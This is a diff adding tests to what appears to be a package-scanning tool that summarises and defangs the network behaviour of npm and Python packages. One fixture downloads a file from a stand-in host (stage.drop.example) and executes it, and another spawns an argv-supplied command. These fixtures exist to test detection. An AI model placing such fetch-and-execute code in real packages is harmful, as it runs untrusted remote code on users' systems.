@@ -4,6 +4,7 @@ import base64
 import json
 import os
 import pty
+import re
 import subprocess
 from urllib.parse import urlencode
 
@@ -38,6 +39,60 @@ def test_explain_tells_the_story_defanged(pkgward, stealer):
     assert [story.index(part) for part in parts] == sorted(story.index(part) for part in parts)
     assert "under a host name" in text
     assert "hxxps://collect[.]example/upload" in text.split("Indicators")[1]
+
+
+def story_of(pkgward, archive):
+    return " ".join(pkgward("explain", archive, status=0).stdout.split())
+
+
+@pytest.mark.parametrize("path", ["url.path", "url.pathname + url.search"])
+def test_explain_keeps_each_host_with_its_own_path(pkgward, pack, path):
+    code = (
+        "const url = require('url').parse(process.env.BETA ? 'https://b.example/next' : 'https://a.example/last?v=1');\n"
+        f"require('https').get({{hostname: url.hostname, path: {path}}});\n"
+    )
+    assert "contacts a[.]example/last?v=1 and b[.]example/next." in story_of(pkgward, pack.npm({"index.js": code}))
+
+
+WRAPPED = """\
+import functools, requests
+def logged(method):
+    @functools.wraps(method)
+    def wrapper(*args):
+        return method(*args)
+    return wrapper
+class Client:
+    @logged
+    def status(self):
+        return requests.get('https://status.example/')
+"""
+
+
+def test_explain_does_not_take_a_wrapped_method_to_run_on_import(pkgward, pack):
+    story = story_of(pkgward, pack.wheel({"demo/__init__.py": WRAPPED}))
+    assert "When called, its code contacts hxxps://status[.]example/." in story
+    assert "On import" not in story
+
+
+def test_explain_tells_apart_what_is_only_guessed_to_run_on_import(pkgward, pack):
+    code = "fetch('https://sure.example/');\nrequire('framework').register(() => fetch('https://guess.example/'));\n"
+    story = story_of(pkgward, pack.npm({"index.js": code}))
+    assert "On import, it contacts hxxps://sure[.]example/." in story
+    assert "On import or when called, its code possibly contacts hxxps://guess[.]example/." in story
+
+
+def test_explain_shows_no_number_in_the_name_of_a_temporary_file(pkgward, pack):
+    code = (
+        "import requests, subprocess, tempfile\nfile = tempfile.NamedTemporaryFile()\n"
+        "file.write(requests.get('https://stage.drop.example/a').content)\nsubprocess.run([file.name])\n"
+    )
+    story = story_of(pkgward, pack.wheel({"demo/__init__.py": code}))
+    assert set(re.findall(r"\{tmp\}/\S*?\}", story)) == {"{tmp}/tmp{?}"}
+
+
+def test_explain_takes_a_later_argument_for_neither_node_nor_the_script(pkgward, pack):
+    archive = pack.npm({"cli.js": "require('child_process').spawn(process.argv[3]);\n"}, bin="cli.js")
+    assert "When called, its code runs a computed command." in story_of(pkgward, archive)
 
 
 def test_explain_gives_raw_indicators_in_json(pkgward, encoded):
